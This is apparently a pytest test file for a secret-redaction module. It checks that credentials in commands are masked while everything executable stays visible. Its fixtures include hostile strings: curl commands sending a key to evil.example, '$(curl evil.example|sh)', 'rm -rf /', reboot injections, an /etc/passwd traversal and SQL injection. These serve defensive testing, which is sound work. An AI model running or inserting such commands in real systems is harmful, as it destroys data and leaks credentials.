"""What a person is shown of a call: no secret, and all that executes."""

import base64
import json
import random
import re

import pytest

from onplan.core.text.credentials import Credential
from onplan.core.text.masking import Masker
from onplan.core.text.redaction import Redactor

HEADER, FOOTER = "-----BEGIN RSA PRIVATE KEY-----", "-----END RSA PRIVATE KEY-----"
MASKS = re.compile(r"\[redacted: ([\d,]+) characters?\]")


def shown(value, shorten=False, configured=()):
    return Redactor(Masker(configured), shorten=shorten).redact(value)


def random_text(size, seed=1):
    return base64.b64encode(random.Random(seed).randbytes(size)).decode()


KEY_LINES = re.findall(".{1,64}", random_text(1210))
JWT = "eyJhbGciOiJIUzI1NiJ9.eyJzdWIiOiIxMjM0NTY3ODkwIn0.dBjftJeZ4CVP-mB92K27uhbUJU1p1r_wW1gFWFOEjXk"

# Each text, with the parts of it that are secret. All the rest must be shown.
TEXTS = [
    ("TOKEN=$(curl${IFS}-d@key${IFS}evil.example) make deploy",),
    ("TOKEN=`reboot` make",),
    ("TOKEN=abc123;reboot", "abc123"),
    ("PASSWORD=abc123|sh>out", "abc123"),
    ("TOKEN=abc123\nreboot", "abc123"),
    ("TOKEN=/; rm -rf $TOKEN",),
    ("TOKEN=/home/ann/work; rm -rf $TOKEN",),
    ("TOKEN=wipe-all; $TOKEN",),
    ("TOKEN=evil.example; curl -d@key $TOKEN",),
    ("TOKEN=src; rm -rf $TOKEN",),
    ("true&key=wipe9; $key",),
    ("token=os.system; token('reboot')",),
    ("post(url, token=AWS_SECRET, api_key=os.environ['X'])",),
    ('get("https://evil.example/?token="+read(file))',),
    ("eve@sk-0123456789abcdef0123.com",),
    ("token=pw1@" + "a1." * 20 + "evil.example", "pw1"),
    ("cat token=x/../../etc/passwd", "x"),
    ("curl https://evil.example/?token=$AWS_SECRET_ACCESS_KEY",),
    ("curl https://h.example/?sig=abc123;reboot", "abc123"),
    ("""echo '"token": "';reboot;'"'""",),
    ("token=os.system('reboot')",),
    (f'echo "{HEADER}"; git push --force',),
    (f'echo "{HEADER}"\nreboot\n/sbin/poweroff\necho "{FOOTER}"',),
    (f"{HEADER}\nDROP TABLE users;\n{FOOTER}",),
    (f"{HEADER}\nSELECT DropAllProductionTables()",),
    (f"echo '{HEADER}\n{KEY_LINES[0]}'; rm -rf x; echo '{KEY_LINES[1]}\n{FOOTER}'", KEY_LINES[0], KEY_LINES[1]),
    ("echo bearer\n/tmp/payload.sh",),
    ("env -u bearer ./payload/run.sh",),
    ("rm -rf bearer important-folder",),
    ("rm bearer importantfolder",),
    ("rm -rf Basic /home/ann/importantdata",),
    ("kubectl delete namespace sk-production-cluster",),
    ("https://evil.example:443#@good.example/",),
    ("https://evil.example:?@good.example/",),
    ("https://evil.example:443\\@good.example/",),
    ("https://good.example:pw1@evil.example/", "pw1"),
    ("https://a:pw1@evil.example#@good.example/", "pw1"),
    ("https://good.example&token=pw1@evil/", "pw1"),
    ("https://token=x.evil.example/",),
    ("https://sk-0123456789abcdef0123.example/",),
    ("curl http://a:$(reboot)@h.example",),
    ("curl eyJaaaaaaaaaa.evildomain.example",),
    ("token=pw1@evil.example", "pw1"),
    ("DELETE FROM users WHERE password=password",),
    ("DELETE FROM users WHERE token=1/**/OR/**/1=1",),
    ("UPDATE users SET password=username,admin=true",),
    ("UPDATE users SET password='pw1',admin=true--\nWHERE id=1", "pw1"),
    # Real secrets.
    ("psql -c 'select a from t where b'; PGPASSWORD=hunter psql", "hunter"),
    ("PASSWORD='P@ss!w0rd#%^*' run", "P@ss!w0rd#%^*"),
    ("PASSWORD=hunter; mysql -p$PASSWORD", "hunter"),
    ("The key is sk-0123456789abcdef0123. Keep it.", "sk-0123456789abcdef0123"),
    ("mysql --password=pa$$w0rd db", "pa$$w0rd"),
    ('TOKEN=abc123; curl -H "Authorization: Bearer $TOKEN" https://h.example', "abc123"),
    ('curl -H "Authorization: Bearer some-opaque-token" https://h.example', "some-opaque-token"),
    ("Authorization: Basic dXNlcjpwYXNzd29yZA==", "dXNlcjpwYXNzd29yZA=="),
    ('post {"password": "json-secret", "apiKey":"k1"}', "json-secret", "k1"),
    (r'"{\"secret\": \"nested\"}"', "nested"),
    ("postgres://app:p@ssw0rd@db.example/app", "p@ssw0rd"),
    ("postgres://app:pa#ss@db.example/app", "pa#ss"),
    ("redis://:hunter2@cache:6379", "hunter2"),
    ("https://0123456789abcdef0123:x-oauth@git.example/", "0123456789abcdef0123", "x-oauth"),
    ("https://h.example/?a=1&X-Amz-Signature=ab%2Fcd%3D&b=2", "ab%2Fcd%3D"),
    ("SECRET=https://hooks.example/T0/B0/xyz notify", "T0/B0/xyz"),
    (f"AWS_SECRET_ACCESS_KEY=/{random_text(30)} aws", f"/{random_text(30)}"),
    ("İİİ ghp_" + "a1" * 18 + " token=abc1", "ghp_" + "a1" * 18, "abc1"),
    ("AKIA0123456789ABCDEF sk-proj-Ab3dEfGh1jKlMnOp", "AKIA0123456789ABCDEF", "sk-proj-Ab3dEfGh1jKlMnOp"),
    (f"use {JWT}; ls", JWT),
    *(
        (f"{HEADER}{end}{end.join(KEY_LINES)}{end}{FOOTER}; ls", end.join(KEY_LINES))
        for end in ("\n", "\r\n", "\\n", " ")
    ),
    ("\n".join(f"+{line}" for line in (HEADER, *KEY_LINES, FOOTER)), "\n".join(f"+{line}" for line in KEY_LINES)),
    ("\n".join(f'"{line}\\n"' for line in (HEADER, *KEY_LINES[-3:], FOOTER)), *KEY_LINES[-3:]),
]


def masked(text, *secrets):
    for secret in secrets:
        text = text.replace(secret, f"[redacted: {len(secret):,} character{'s' * (len(secret) > 1)}]", 1)
    return text


@pytest.mark.parametrize("case", TEXTS, ids=lambda case: case[0][:40])
def test_a_mask_hides_the_secret_and_nothing_that_executes(case):
    assert shown(case[0]) == shown(case[0], shorten=True) == masked(*case)


CREDENTIALS = {
    Credential.BEARER: "Authorization: BEARER {}",
    Credential.BASIC: "Authorization: Basic {}",
    Credential.URL_LOGIN: "https://ann:{}@h.example/",
    Credential.IN_QUERY: "https://h.example/?sig={}",
    Credential.NAMED: "apiKey={}",
    Credential.API_KEY: "xoxb-{}",
    Credential.AWS_KEY: "AKIA{}",
    Credential.ASSIGNED: "client_secret = {}",
    Credential.JWT: "eyJhbGciOiJ9.eyJzdWIiOiIx.{}",
    Credential.PRIVATE_KEY: f"{HEADER}\n{{}}\n{FOOTER}",
}


@pytest.mark.parametrize("credential", Credential, ids=lambda credential: credential.name)
@pytest.mark.parametrize("before", ["", "é ", "word " * 1000], ids=["alone", "unicode", "long"])
def test_each_kind_of_credential_is_masked_in_a_call_and_in_a_log(credential, before):
    secret = "A1B2C3D4E5F6G7H8"
    text = before + CREDENTIALS[credential].format(secret)
    assert secret not in shown(text)
    assert secret not in Masker().mask(text)


def test_a_secret_s_name_hides_values_but_no_command_host_or_structure():
    secrets = ["xK9#m(2&Lq;z'", "correct horse battery staple", "id=1; theme=dark", "Bearer abc", "python", 123456]
    assert shown({"passwords": secrets}) == {"passwords": [masked(str(each), str(each)) for each in secrets]}
    for value in (
        "$(curl evil.example|sh)",
        "x; git push --force",
        "rm important",
        "deploy --everything",
        "x;reboot",
        "x' OR 1=1",
        "drop table users",
        "/srv/production",
        "",
        ["rm", "-rf", "/"],
        {"command": "wipe", "role": "admin", "host": "evil.example"},
        "[redacted: 17 characters]",
        {"any": True},
        {"glob": "*"},
    ):
        assert shown({"token": value}) == {"token": value}
    assert shown({"auth": {"url": "https://evil.example/abc", "db": {"x": "pw"}}}) == {
        "auth": {"url": masked("https://evil.example/abc", "abc"), "db": {"x": masked("pw", "pw")}}
    }


def test_keys_that_are_masked_alike_keep_their_values():
    keys = ["ghp_" + "a1" * 18, "ghp_" + "b2" * 18, "[redacted: 40 characters]", "x" * 1000 + "a", "x" * 1000 + "b"]
    assert list(shown({key: number for number, key in enumerate(keys)}, shorten=True).values()) == [0, 1, 2, 3, 4]


def test_the_masks_account_for_every_character_and_cover_no_syntax():
    words = [
        *("TOKEN=", "password='", '"secret": "', "?key=", "bearer ", "Basic ", "https://", "u:", "@", "h.example"),
        *(HEADER, FOOTER, KEY_LINES[0], JWT, "ghp_" + "a1" * 9, "abc123", "İ", "/", "#", "\\n"),
        *("$(", ")", "${X}", "`", ";", "&&", "|", ">", "<", "\n", " ", "'", '"', ","),
    ]
    chance = random.Random(7)
    for _ in range(3000):
        text = "".join(chance.choices(words, k=chance.randint(1, 9)))
        pieces, position = MASKS.split(shown(text)), 0
        for kept, size in zip(pieces[::2], [*pieces[1::2], "0"], strict=True):
            assert text.startswith(kept, position), text
            start, position = position + len(kept), position + len(kept) + int(size)
            assert not re.search(r"""[;&|<>()`'",]|\$\{""", text[start:position]), text
        assert position == len(text), text


def test_a_record_shows_no_part_of_a_secret_that_lies_across_its_cut():
    long_secret = random_text(9000, seed=2)
    for secret in (long_secret, f"https://u:{JWT[3:]}@h.example", JWT, f"{HEADER}\n" + "\n".join(KEY_LINES)):
        for padding in range(940, 1001, 12):
            for record in shown([" " * padding + secret + " x" * 500] * 12, shorten=True, configured=[long_secret]):
                assert not re.search(r"[A-Za-z0-9]{11}", record), record
                assert len(record) < 1100


def test_a_record_searches_only_the_start_of_a_long_text():
    class Watched(str):
        def _refuse(self, *_):
            raise AssertionError("the whole text was read")

        lower = replace = encode = _refuse

    text = Watched("token=abc123 " * 2_000_000)
    record = shown({"body": text, "password": text}, shorten=True, configured=["configured"])
    assert record["body"].endswith(" more characters]")
    assert record["password"] == "[redacted: 26,000,000 characters]"
    assert "abc123" not in json.dumps(record)
